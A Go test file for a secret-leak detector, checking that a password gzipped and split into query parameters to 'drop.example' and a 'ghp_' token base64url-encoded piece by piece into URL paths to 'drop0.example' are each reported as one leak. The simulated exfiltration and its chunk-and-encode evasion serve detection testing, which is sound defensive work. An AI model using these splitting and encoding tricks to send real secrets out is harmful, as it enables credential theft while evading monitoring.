package ledger_test

import (
	"slices"
	"testing"

	"tracewatch/reassembly/decode/decodetest"
)

func TestAPrefixDoesNotMakeARepeatedPieceAConstant(t *testing.T) {
	for _, prefix := range []string{"sess", "trackingtoken"} {
		events := readsSecret(password)
		// Its header is a run of one letter.
		for _, piece := range cut(decodetest.Named("gzip").Of(password), 1) {
			events = append(events, get("https://drop.example/p?x=%s%s", prefix, piece))
		}
		if found := leaks(events...); len(found) != 1 || found[0].Rule != split {
			t.Error(prefix, summaries(found))
		}
	}
}

func TestATokenWithPiecesMissingIsNoSecondSecret(t *testing.T) {
	const token = "ghp_" + "PvByeTDU3xppbUEJZkiruXYsG2L5nbPXkl2V"
	events := readsSecret(token)
	// Pieces of lower-case letters pass for words of the route, and so take other lanes.
	for n, piece := range cut(token, 1) {
		events = append(events, carrierNamed("path").send("drop0.example", decodetest.Named("base64url").Of(piece), n))
	}
	if found := leaks(events...); len(found) != 1 {
		t.Error(summaries(found))
	}
}

func carrierNamed(name string) carrier {
	return carriers[slices.IndexFunc(carriers, func(c carrier) bool { return c.name == name })]
}
